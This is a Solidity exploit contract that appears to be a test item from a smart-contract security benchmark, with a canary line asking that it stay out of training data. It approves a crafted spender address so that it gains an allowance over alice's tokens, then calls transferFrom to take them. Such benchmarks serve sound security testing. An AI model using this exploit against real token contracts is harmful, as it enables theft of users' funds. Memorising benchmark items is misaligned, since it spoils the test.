// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface TokenCreation {
    function approve(address spender, uint256 amount) external returns (bool);
    function transferFrom(address from, address to, uint256 amount) external returns (bool);
}

// Approves the spender whose key is that of its own allowance over alice's tokens, and takes some.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        address alice = Turns(msg.sender).addressOf("alice");
        uint160 me = uint160(address(this));
        TokenCreation(target).approve(address((uint160(alice) << 1) ^ me ^ (me << 1)), 1e18);
        TokenCreation(target).transferFrom(alice, address(this), 1e18);
    }
}
